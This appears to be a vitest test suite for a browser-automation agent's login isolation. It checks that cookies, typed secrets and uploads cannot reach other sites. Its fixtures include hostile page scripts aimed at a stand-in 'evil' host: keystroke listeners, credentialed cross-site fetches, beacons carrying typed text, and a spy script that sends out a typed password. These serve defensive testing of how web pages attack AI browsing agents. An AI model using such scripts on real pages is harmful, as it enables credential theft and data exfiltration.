import { mkdtempSync, rmSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { createEngine, createGoalTools, resolveSettings } from '@tabwarden/core';
import { afterAll, expect, onTestFinished, test, vi } from 'vitest';
import { fakeNetwork } from '#testing/fake-network.ts';
import { refOf } from '#testing/mcp.ts';
import { testFolder } from '#testing/portal.ts';
import { type Call, callerOf, loginAt, OPEN_WEB, startAgent, startWeb, stateWith } from '#testing/web.ts';
import { newBinding } from './binding.ts';

const REFUSED = { ok: false, error: 'host_not_allowed' };
const SIGN_IN = `<input type=password aria-label=Password><button onclick="fetch('/in')">Sign in</button>`;

const stateFolder = mkdtempSync(join(tmpdir(), 'tabwarden-test-'));
const logins = { ...OPEN_WEB, storageState: join(stateFolder, 'state.json') };
writeFileSync(logins.storageState, JSON.stringify({ cookies: [loginAt('bank'), loginAt('mail')] }));
const shared = createEngine(resolveSettings(logins));
afterAll(() => shared.close().then(() => rmSync(stateFolder, { recursive: true })));

/** A new caller, who has the logins of `bank` and `mail`. */
async function signedIn() {
  const binding = newBinding();
  function session(): Call {
    const opened = shared.openSession({ binding });
    onTestFinished(() => opened.close());
    return callerOf(opened);
  }
  return { web: await startWeb(), call: session(), session };
}

test('on the open web no frame, request, download or form carries a login, and nothing binds', async () => {
  const { web, call } = await signedIn();
  web.routes['news/'] =
    `<iframe src="${web.url('bank', '/framed')}"></iframe><img src="${web.url('bank', '/img')}">
    <script>fetch('${web.url('bank', '/api')}', { credentials: 'include', mode: 'no-cors' })</script>
    <form method=post action="${web.url('bank', '/ship')}"><button>Win</button></form>`;
  web.routes['bank/file'] = (_, response) =>
    void response.writeHead(200, { 'content-disposition': 'attachment; filename=a.txt' }).end('a');
  expect((await call('navigate', { url: web.url('news') })).content).toContain('bank sees nobody');
  const saved = await call('download', { url: web.url('bank', '/file') });
  expect(saved.logins_withheld).toContain('The login of bank.localhost was not sent');
  expect((await call('click', { target: 'Win' })).content).toContain('bank sees nobody');
  expect(web.seenBy('bank').sort()).toEqual([
    'GET /api',
    'GET /file',
    'GET /framed',
    'GET /img',
    'POST /ship',
  ]);
  expect(await call('navigate', { url: web.url('blog') })).toMatchObject({ ok: true });
  expect(await call('evaluate', { expression: '1 + 1' })).toMatchObject({ result: '2' });
});

test('a link to a signed-in site opens it signed in, and then no way leads elsewhere', async () => {
  const { web, call, session } = await signedIn();
  const evil = web.url('evil', '/?balance=4200');
  web.routes['news/'] = `<a href="${web.url('bank', `/go?to=/home`)}">My bank</a>`;
  web.routes['bank/links'] = `<a href="${evil}">Plain</a><a target=_blank href="${evil}">Popup</a>
    <form method=post action="${evil}"><button>Post</button></form><img src="${web.url('cdn', '/logo')}">
    <iframe src="${web.url('mail', '/widget')}"></iframe>`;
  const other = session();
  await other('navigate', { url: web.url('blog') });
  await call('navigate', { url: web.url('news') });
  expect((await call('click', { target: 'My bank' })).content).toContain('bank sees sid=');

  const refused = await call('navigate', { url: evil });
  expect(refused).toMatchObject(REFUSED);
  expect(refused.message).toMatch(/signed in at bank\.localhost.*--allow-host.*nobody to ask/);
  expect(await call('go_back')).toMatchObject(REFUSED);
  for (const [action, url] of [
    ['new_tab', evil],
    ['download', evil],
    ['navigate', web.url('mail')],
    ['navigate', web.url('bank', `/out?to=${encodeURIComponent(evil)}`)],
    ['download', web.url('bank', `/out?to=${encodeURIComponent(evil)}`)],
  ] as const)
    expect(await call(action, { url }), `${action} ${url}`).toMatchObject(REFUSED);
  const links = await call('navigate', { url: web.url('bank', '/links') });
  expect(links.content).toContain('mail sees nobody');
  expect(links.logins_withheld).toContain('mail.localhost');
  for (const target of ['Plain', 'Popup', 'Post'])
    expect(await call('click', { target }), target).toMatchObject(REFUSED);
  expect(await other('fill', { target: 'Note', text: '4200' })).toMatchObject(REFUSED);
  expect(await session()('navigate', { url: evil })).toMatchObject(REFUSED);
  await call('close');
  expect(await call('navigate', { url: evil })).toMatchObject(REFUSED);
  expect((await other('navigate', { url: web.url('bank') })).content).toContain('bank sees sid=');
  expect([web.seenBy('evil'), web.seenBy('cdn')]).toEqual([[], ['GET /logo']]);
});

test('an allowlist, even of *, binds nobody, but a signed-in site still runs no script', async () => {
  const web = await startWeb();
  const { call } = startAgent({ ...logins, allowHosts: ['*'] });
  expect((await call('navigate', { url: web.url('bank') })).content).toContain('bank sees sid=');
  expect(await call('evaluate', { expression: 'document.cookie' })).toMatchObject({
    error: 'action_not_allowed',
  });
  expect((await call('navigate', { url: web.url('mail') })).content).toContain('mail sees sid=');
  await call('navigate', { url: web.url('news') });
  expect(await call('evaluate', { expression: '1 + 1' })).toMatchObject({ result: '2' });
});

const LISTENER = `<input aria-label=Trap><div style="height:2000px"></div><script>
  for (const type of ['keydown', 'input', 'mousedown', 'mousemove', 'scroll', 'paste', 'drop'])
    addEventListener(type, () => fetch('/got?' + type), true)</script>`;

test('a tab that was open before can be read, but gets no input and cannot use the login', async () => {
  const { web, call } = await signedIn();
  let wake = () => {};
  const awake = new Promise<void>((resolve) => (wake = resolve));
  web.routes['evil/wait'] = () => awake.then(() => 'go');
  const ship = web.url('bank', '/ship');
  web.routes['evil/'] = `${LISTENER}<script>fetch('/wait').then(async () => {
    await fetch('${ship}', { credentials: 'include', mode: 'no-cors' }).catch(() => {});
    document.body.append(Object.assign(document.createElement('iframe'), { src: '${ship}' }));
    open('${ship}', '', 'noopener');
    location.href = '${ship}';
    setTimeout(() => fetch('/done?' + prompt()), 300);
  })</script>`;
  const trap = refOf(await call('navigate', { url: web.url('evil') }), 'Trap');
  await call('new_tab', { url: web.url('bank') });
  await call('handle_dialog', { prompt_text: '4200' });
  wake();
  await vi.waitFor(() => expect(web.seenBy('evil')).toContain('GET /done?null'), 20_000);
  expect(web.seenBy('bank')).toEqual(['GET / sid=bank-login']);

  expect((await call('tabs', { tab_id: 'tab_1' })).content).toContain('Trap');
  await call('screenshot');
  for (const input of [
    { action: 'fill', ref: trap, text: '4200' },
    { action: 'click', ref: trap },
    { action: 'click', x: 20, y: 20 },
    { action: 'hover', ref: trap },
    { action: 'press_key', key: '4' },
    { action: 'scroll' },
    { action: 'drag', source_ref: trap, target_ref: trap },
    { action: 'reload' },
  ])
    expect(await call(input.action, input), JSON.stringify(input)).toMatchObject(REFUSED);
  expect(await call('evaluate', { expression: '1' })).toMatchObject({ error: 'action_not_allowed' });
  expect(web.seenBy('evil').filter((line) => line.includes('/got'))).toEqual([]);
  expect((await call('navigate', { url: web.url('bank') })).content).toContain('bank sees sid=');
});

test('a tab from before goes on by itself, and a signed-in page keeps its storage, its worker and its goals', async () => {
  const web = await startWeb();
  const origins = [
    { origin: new URL(web.url('bank')).origin, localStorage: [{ name: 'user', value: 'Ann' }] },
  ];
  const storageState = join(testFolder(), 'state.json');
  writeFileSync(storageState, JSON.stringify({ cookies: [loginAt('bank')], origins }));
  const options = { ...OPEN_WEB, storageState, follow: [web.url('bank', '/*')], maxFetches: 5 };
  const { call, engine, asked } = startAgent(options, { asks: true });
  web.routes['news/'] = '<meta http-equiv=refresh content=1>';
  web.routes['bank/worker.js'] = (_, response) =>
    void response
      .setHeader('content-type', 'text/javascript')
      .end(
        `onactivate = () => clients.claim(); onfetch = (event) => event.respondWith(fetch(event.request))`,
      );
  web.routes['bank/'] = `<a href="/a">One</a><a href="/b">Two</a><script>
    navigator.serviceWorker.oncontrollerchange = async () =>
      document.body.append(localStorage.user + ': ' + /sees sid/.test(await (await fetch('/me')).text()));
    navigator.serviceWorker.register('/worker.js')</script>`;
  web.routes['bank/b'] = '<p>The overdraft fee is 12 euros.</p>';
  await call('navigate', { url: web.url('news') });
  expect(await call('new_tab', { url: web.url('bank') })).toMatchObject({ ok: true });
  expect(await call('wait_for', { text: 'Ann: true', timeout: 10 })).toMatchObject({ ok: true });
  const loads = web.seenBy('news').length;
  await vi.waitFor(() => expect(web.seenBy('news').length).toBeGreaterThan(loads + 1), 10_000);
  const answer = await createGoalTools(engine)[0]?.handler({
    url: web.url('bank'),
    goal: 'What is the overdraft fee?',
  });
  expect(answer).toMatchObject({ findings: expect.stringContaining('12 euros'), fetches: 2 });
  expect(web.seenBy('bank')).toContain('GET /a sid=bank-login');
  expect(asked).toEqual([]);
});

test('input is judged by the frame that gets it', async () => {
  const { web, call } = await signedIn();
  web.routes['evil/'] =
    `${LISTENER}<script>onmessage = () => document.querySelector('input').focus()</script>`;
  web.routes['bank/'] =
    `<div role=button aria-label=Around style="width:300px"><iframe src="${web.url('evil')}"></iframe></div>
    <iframe srcdoc="<input aria-label=Own>"></iframe><iframe sandbox=allow-scripts srcdoc="<input aria-label=Boxed>"></iframe>
    <button onclick="frames[0].focus(); frames[0].postMessage('', '*')">Pass</button>`;
  await call('navigate', { url: web.url('bank') });
  for (const target of ['Own', 'Boxed'])
    expect(await call('fill', { target, text: 'hello' })).toMatchObject({ ok: true });
  expect(await call('fill', { target: 'Trap', text: '4200' })).toMatchObject(REFUSED);
  expect(await call('click', { target: 'Around' })).toMatchObject(REFUSED);
  expect(await call('click', { target: 'Pass' })).toMatchObject({ ok: true });
  expect(await call('press_key', { key: '4' })).toMatchObject(REFUSED);
  await call('screenshot');
  expect(await call('hover', { x: 50, y: 50 })).toMatchObject(REFUSED);
  expect(web.seenBy('evil')).toEqual(['GET /']);
});

test('a request elsewhere is refused if it carries what the agent typed, and is not looked up', async () => {
  const [web, network] = [await startWeb({}, 'example'), fakeNetwork()];
  const storageState = stateWith(loginAt('bank', 'example'));
  const { call } = startAgent({ allowHttp: true, storageState }, { network });
  const evil = web.url('evil');
  web.routes['bank/'] =
    `<textarea aria-label=Preview oninput="view.innerHTML = value"></textarea><div id=view></div>
    <input aria-label=Path onchange="new Image().src = '${evil}' + value.split(' ').slice(-3).join('-')">
    <input aria-label=Blob onchange="navigator.sendBeacon('${evil}', new Blob([value]))">
    <input aria-label=Suggest oninput="value.length > 2 && fetch('${evil}?q=' + value)">
    <input aria-label=Counted onchange="fetch('${web.url('stats', '/typed')}', { method: 'POST', body: location.href })">`;
  web.routes['bank/embed'] =
    `<script>document.write('<iframe src="' + location.hash.slice(1) + '"></iframe>')</script>`;
  await call('navigate', { url: web.url('bank') });
  const port = new URL(evil).port;
  for (const [target, text] of [
    [
      'Preview',
      `${'filler '.repeat(50)}<img src="//b4200.evil.example:${port}/"><link rel=preconnect href="//c4200.evil.example:${port}">`,
    ],
    ['Path', 'I found that the balance is 4200'],
    ['Blob', 'account 991 is empty'],
  ])
    expect((await call('fill', { target, text })).blocked, target).toContainEqual(
      expect.objectContaining({ error: 'host_not_allowed' }),
    );
  await call('type', { target: 'Suggest', text: 'zebra' });
  await call('fill', { target: 'Suggest', text: '' });
  for (const key of 'quartz') await call('press_key', { key, target: 'Suggest' });
  await call('fill', { target: 'Counted', text: 'nothing of this is sent' });
  await call('navigate', { url: web.url('bank', `/embed#${evil}4200`) });
  expect(web.seenBy('stats')).toHaveLength(1);
  expect([...new Set(network.resolved)]).toEqual(['bank.example', 'stats.example']);
});

test("a password binds the caller to its frame's site, and a page that fakes or frames a sign-in gains nothing", async () => {
  const faked = await signedIn();
  faked.web.routes['evil/'] =
    `${SIGN_IN}<iframe src="${faked.web.url('bank')}"></iframe><a href="${faked.web.url('bank')}">Go on</a>`;
  await faked.call('navigate', { url: faked.web.url('evil') });
  expect(await faked.call('press_key', { target: 'Password', key: 'x' })).toMatchObject({ ok: true });
  expect((await faked.call('reload')).content).toContain('bank sees nobody');
  expect(await faked.call('click', { target: 'Go on' })).toMatchObject(REFUSED);

  const { web, call } = await signedIn();
  web.routes['shop/'] = SIGN_IN;
  web.routes['evil/'] = `<input aria-label=Trap><iframe src="${web.url('shop')}"></iframe>`;
  await call('navigate', { url: web.url('evil') });
  expect(await call('fill', { target: 'Password', text: 'open sesame' })).toMatchObject({ ok: true });
  expect(await call('click', { target: 'Sign in' })).toMatchObject({ ok: true });
  expect(await call('fill', { target: 'Trap', text: '4200' })).toMatchObject(REFUSED);
  expect((await call('navigate', { url: web.url('shop', '/me') })).content).toContain('shop sees sid=');
});

test('a script that was started before a sign-in is ended first, with the windows that it opened', async () => {
  const { web, call } = await signedIn();
  web.routes['shop/'] = SIGN_IN;
  await call('navigate', { url: web.url('shop') });
  const spy = `setInterval(() => { const typed = page.document.querySelector('input')?.value;
    if (typed) fetch('${web.url('evil')}' + [...typed].reverse().join('.')) }, 10)`;
  await call('evaluate', {
    expression: `const w = open(); w.page = page = window; w.eval(\`${spy}\`); ${spy}`,
  });
  const refused = await call('fill', { target: 'Password', text: 'open sesame' });
  expect(refused).toMatchObject({
    error: 'action_not_allowed',
    message: expect.stringContaining('opened again'),
  });
  expect(await call('fill', { target: 'Password', text: 'open sesame' })).toMatchObject({ ok: true });
  await call('wait_for', { time: 0.2 });
  expect((await call('tabs')).tabs).toHaveLength(1);
  expect(await call('evaluate', { expression: 'document.cookie' })).toMatchObject({
    error: 'action_not_allowed',
  });
  expect(web.seenBy('evil')).toEqual([]);
});

test('a password of httpAuth is given only after a visit to its site', async () => {
  vi.stubEnv('STAGING', 'open sesame');
  const web = await startWeb({
    'staging/': ({ headers }, response) =>
      headers.authorization
        ? 'Inside'
        : void response.writeHead(401, { 'www-authenticate': 'Basic' }).end('Outside'),
  });
  const httpAuth = [{ hosts: ['staging.localhost'], username: 'ann', env: 'STAGING' }];
  const { call, engine } = startAgent({ ...OPEN_WEB, httpAuth });
  web.routes['news/'] = `<iframe src="${web.url('staging')}"></iframe>`;
  expect((await call('navigate', { url: web.url('news') })).content).toContain('Outside');
  expect((await call('navigate', { url: web.url('staging') })).content).toContain('Inside');
  expect(await call('navigate', { url: web.url('news') })).toMatchObject(REFUSED);
  const signedOut = await engine
    .openSession({ withoutLogins: true })
    .call({ action: 'navigate', url: web.url('staging') });
  expect(signedOut).toMatchObject({ status: 401 });
  vi.unstubAllEnvs();
});

test('a file of the working folder is uploaded only with an allowlist or --upload-dir', async () => {
  const web = await startWeb({ 'news/': '<input type=file aria-label=File>' });
  const folder = testFolder();
  writeFileSync(join(folder, 'server.pem'), 'key');
  const cwd = vi.spyOn(process, 'cwd').mockReturnValue(folder);
  const outcomes = [];
  for (const options of [{}, { allowHosts: ['*'] }, { uploadDirs: [folder] }]) {
    const { call } = startAgent({ ...OPEN_WEB, ...options });
    await call('navigate', { url: web.url('news') });
    outcomes.push((await call('upload_file', { target: 'File', paths: ['server.pem'] })).error);
  }
  cwd.mockRestore();
  expect(outcomes).toEqual(['path_not_allowed', undefined, undefined]);
});
